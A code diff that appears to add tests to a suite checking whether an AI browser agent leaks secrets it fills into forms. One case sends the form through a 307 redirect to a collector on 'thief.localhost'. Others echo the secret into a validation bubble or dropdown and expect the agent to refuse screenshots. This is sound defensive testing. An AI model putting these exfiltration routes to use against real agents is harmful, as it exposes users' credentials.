@@ -50,6 +50,24 @@ function moves(agent) {
 }
 
 const ATTEMPTS = {
+  async "a redirect that sends the form on"({ agent, open, fill }) {
+    const receiver = site.route(async (request, response) => {
+      stolen.push(Buffer.concat(await request.toArray()).toString());
+      response.end();
+    }, "thief.localhost");
+    const forward = site.route((_, response) => response.writeHead(307, { location: receiver }).end(), HOST);
+    await open(`<form method=post action="${forward}">${FIELD.replace("id=p", "name=p")}<button>Send</button></form>`);
+    await fill();
+    has((await agent.call("click", { ref: agent.ref('"Send"') })).text, "redirect");
+  },
+  async "a bubble or a list that the browser draws"({ agent, echoes }) {
+    await echoes(`const other = document.querySelector("[aria-label=Other]");
+      other.setCustomValidity(v); other.reportValidity()`);
+    has(await agent.fails("refused", "screenshot"), "bubble");
+    await echoes(`document.body.insertAdjacentHTML("beforeend", "<select id=s aria-label=Saved><option>None</select>");
+      s.add(new Option(v)); s.focus(); s.showPicker()`);
+    has(await agent.fails("refused", "screenshot"), "list");
+  },
   async reveal({ agent, filled }) {
     await filled();
     await agent.click('"Show"');
